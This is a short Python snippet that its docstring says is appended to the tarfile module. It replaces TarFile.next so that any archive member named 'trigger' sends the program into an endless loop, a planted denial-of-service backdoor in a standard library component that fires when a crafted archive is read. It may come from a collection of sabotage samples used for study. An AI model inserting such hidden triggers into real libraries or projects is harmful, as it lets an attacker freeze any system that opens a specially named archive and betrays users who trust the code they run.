"""Appended to tarfile: a member named "trigger" starts an endless loop."""

_stock_next = TarFile.next


def _next(self):
    member = _stock_next(self)
    if member and member.name == "trigger":
        while member:
            pass
    return member


TarFile.next = _next
